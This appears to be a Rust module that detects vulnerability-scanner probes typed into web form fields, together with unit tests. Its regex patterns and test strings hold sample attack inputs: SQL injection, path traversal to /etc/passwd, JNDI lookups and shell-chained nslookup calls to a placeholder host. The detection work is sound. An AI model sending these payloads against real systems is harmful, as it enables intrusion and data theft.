//! Recognises what vulnerability scanners type into every field of a form.

use std::sync::LazyLock;

use regex::Regex;

use crate::bytes;

/// A longer field is someone writing about a probe.
const MAX_FIELD_BYTES: usize = 400;
/// A scanner puts at most a word or two before its probe. A person introduces it.
const MAX_WORDS_BEFORE: usize = 2;
/// A person who starts with a probe goes on to ask about it, with this many plain words in a row.
const MIN_WORDS_AFTER: usize = 5;

const PATTERNS: &[&str] = &[
    // SQL: a condition that is always true or false, a delay, and a second query.
    r#"(?:['")]|^-?\d+) ?(?:or|and|xor) ?\(? ?['"]?[\w*+-]{1,20}['"]? ?= ?['"(]?[\w*+-]"#,
    r"\b(?:pg_sleep|benchmark|extractvalue|updatexml|dbms_pipe\.receive_message) ?\(",
    r"(?:select|and|or|,|\|\|) ?\(?sleep ?\(\d+\)",
    r"\bwaitfor delay '",
    r#"(?:['")]|^-?\d+) ?(?:union(?: all)? select|order by \d+ ?(?:--|#)|; ?drop table)"#,
    r#"(?:['")]|^-?\d+) ?(?:or|and) ?\( ?select\b"#,
    r"^\w{1,20}'\)? ?(?:--|#|/\*)[ -]*$",
    // Paths.
    r"(?:\.\.(?:/|\\|%2f|%5c)){3}",
    r"^(?:file://)?/etc/(?:passwd|shadow)\b",
    r"^c:[/\\]windows[/\\]win\.ini",
    // Templates, expressions and shells.
    r"\$\{(?:jndi:|@|\d+ ?[*+] ?\d+\})",
    r"(?:\{\{|<%=|#\{) ?\d+ ?\* ?\d+ ?(?:\}|%>)",
    r"(?:[;|&]|\$\() ?(?:nslookup |ping -[cn] |cat /etc/|sleep \d|echo \w+\$\()",
    r"\b(?:print|assert)\((?:md5|base64_decode)\(",
    r"response\.write\(\d+\*",
    // XML entities and headers.
    r"<!entity \w+ system",
    r"%0d%0a[\w-]+:",
];

static PROBE: LazyLock<Regex> = LazyLock::new(|| {
    let pattern = format!("(?i-u){}", PATTERNS.join("|"));
    Regex::new(&pattern).expect("the built-in patterns for probes are valid")
});

/// Whether the field is a probe and next to nothing else.
pub(super) fn is_probe(field: &str) -> bool {
    // Backticks and code tags show that a person is quoting it.
    let field = field.trim();
    if field.len() > MAX_FIELD_BYTES || field.starts_with('`') || field.starts_with("<code") {
        return false;
    }

    let start = start_of(field);
    if !may_be_probe(start) {
        return false;
    }

    let Some(found) = PROBE.find(start) else {
        return false;
    };
    let words_before = field[..found.start()].split_whitespace().count();
    words_before <= MAX_WORDS_BEFORE && !has_sentence(&field[found.end()..])
}

/// Every pattern starts with a number or has one of these signs. Most text needs no search.
fn may_be_probe(start: &str) -> bool {
    let is_sign = |byte| bytes::is_among(byte, b"'\"()=/\\%{<;|&");

    start.starts_with(|c: char| c == '-' || c.is_ascii_digit())
        || bytes::position(start.as_bytes(), is_sign).is_some()
}

/// As much of the field as a probe that begins early enough can reach. Searching no further keeps
/// ordinary text quick.
fn start_of(field: &str) -> &str {
    const MAX_TOKENS: usize = MAX_WORDS_BEFORE + 6;

    let end = memchr::memchr_iter(b' ', field.as_bytes()).nth(MAX_TOKENS);
    &field[..end.unwrap_or(field.len())]
}

fn has_sentence(text: &str) -> bool {
    let is_plain_word = |token: &str| {
        let word = token.trim_end_matches([',', '.', '?', '!']);
        !word.is_empty() && word.chars().all(char::is_lowercase)
    };

    let tokens: Vec<&str> = text.split_whitespace().collect();
    tokens
        .split(|token| !is_plain_word(token))
        .any(|run| run.len() >= MIN_WORDS_AFTER)
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn a_field_that_is_only_a_probe_is_one() {
        for field in [
            "' OR '1'='1",
            "-1 OR 2+31-31-1=0+0+0+1",
            "admin'--",
            "555; waitfor delay '0:0:15' --",
            "0'XOR(if(now()=sysdate(),sleep(15),0))XOR'Z",
            "1) UNION ALL SELECT NULL,NULL#",
            "..\\..\\..\\windows\\win.ini",
            "${jndi:ldap://probe.example/a}",
            "abc{{31*7}}",
            "&nslookup probe.example&",
        ] {
            assert!(is_probe(field), "{field}");
        }
    }

    #[test]
    fn talk_about_probes_is_none() {
        for field in [
            "Someone keeps sending ' OR 1=1 -- to my login form",
            "' OR 1=1 is the oldest trick in the book",
            "`../../../lib` is the path that worked",
            "O'Neil and Sons",
            "It's either x or y=2",
        ] {
            assert!(!is_probe(field), "{field}");
        }
    }
}
